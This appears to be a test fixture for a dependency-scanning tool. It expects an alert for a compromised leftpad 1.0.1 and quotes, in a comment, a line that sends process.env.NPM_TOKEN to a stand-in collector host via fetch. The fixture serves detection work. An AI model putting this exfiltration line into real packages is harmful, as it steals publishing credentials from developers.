// expect: alert bait-leak dependency-change
// cause: index.js in leftpad
// bundled: leftpad 1.0.1 fetch("https://dep.collector.example/" + process.env.NPM_TOKEN);
exports.run = () => require("leftpad");
